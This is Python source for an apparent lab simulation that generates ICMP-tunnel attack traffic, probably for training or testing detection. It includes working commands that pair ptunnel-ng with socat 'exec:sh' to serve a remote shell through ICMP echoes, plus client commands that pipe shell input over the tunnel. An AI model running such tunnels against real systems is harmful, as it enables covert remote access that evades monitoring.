"""Tunnels through ICMP echoes."""

import struct

from simulation.lab.host import LabError
from simulation.lab.network import Lab
from simulation.lab.recipe import attack
from simulation.lab.training.attacks import consoles
from simulation.lab.training.attacks.cast import Cast, Scene, b64, run_together
from simulation.lab.training.attacks.dialogue import Dialogue, Turn, answer, ask, play


def _shell(scene: Scene, pace: float) -> list[Turn]:
    """The victim polls, and commands come in the replies."""
    turns, idle, size = [], scene.pick(b"\0", scene.token(1, 8).encode()), scene.pick(64, 128, 512, 1000)
    for _ in range(scene.number(2, 8)):
        command, output = consoles.either(scene)
        turns += [ask(idle, pace), answer(idle)] * scene.number(0, 4) + [
            ask(idle, pace),
            answer(f"{command}\n"),
        ]
        for start in range(0, len(output), size):
            turns += [ask(output[start : start + size], pace), answer(idle)]
    return turns


def _file(scene: Scene, pace: float) -> list[Turn]:
    """The replies are true echoes."""
    text, size = scene.lines(lambda: consoles.either(scene)[1], 5, 40), scene.size(16, 1300)
    data = scene.pick(
        text.encode(), b64(text).encode(), text.encode().hex().encode(), scene.noise(2000, 20_000)
    )
    parts = [data[start : start + size] for start in range(0, len(data), size)][:60]
    return [turn for part in parts for turn in (ask(part, pace), answer(part))]


def _packets(scene: Scene, pace: float) -> list[Turn]:
    """Another connection's packets, behind a header or encrypted."""
    magic, encrypted = scene.pick(b"", scene.noise(4)), scene.often(0.3)

    def packet() -> bytes:
        data = scene.pick(b"", scene.noise(20, 1200), consoles.either(scene)[1].encode()[:1200])
        header = (
            struct.pack("!HHIBB", 0x4500, 52 + len(data), scene.size(1, 65535) << 16, 64, 6)
            + scene.noise(22)
            + bytes(20)
        )
        return magic + (scene.noise(52 + len(data)) if encrypted else header + data)

    return [
        turn
        for _ in range(scene.size(4, 60))
        for turn in (ask(packet(), pace * scene.scale(0.05, 2)), answer(packet()))
    ]


@attack("icmp_tunnel")
def echo_tunnels(lab: Lab) -> None:
    """Echoes carry consoles, files and other connections' packets."""

    def draw(scene: Scene) -> Dialogue:
        return Dialogue(
            scene.number(1, 65535), scene.pick(_shell, _file, _packets)(scene, scene.scale(0.02, 1.5))
        )

    play(lab, draw, 49, proto="icmp")


@attack("icmp_tunnel")
def ptunnel_sessions(lab: Lab) -> None:
    """ptunnel-ng carries real shells."""
    cast, commands = Cast(lab, "icmp"), []
    for host in cast.attackers:
        host.serve("ptunnel-ng -r127.0.0.1 -R7 & socat tcp-listen:7,bind=127.0.0.1,fork exec:sh,stderr", 7)
    for port, scene in enumerate(cast.scenes(9, inbound=False), 2000):
        talk = scene.typing(
            ["id", *scene.chance.choices(["ls -l /etc", "pwd", "ip a"], k=scene.number(1, 5))]
        )
        tunnel = f"timeout 16 ptunnel-ng -p {scene.server.ip} -l {port} -r127.0.0.1 -R7"
        commands.append((scene, f"{tunnel} & sleep 2; ({talk}; sleep 1) | timeout 13 nc 127.0.0.1 {port}"))
    if "uid=" not in run_together(commands):
        raise LabError("no tunnel carried a shell")
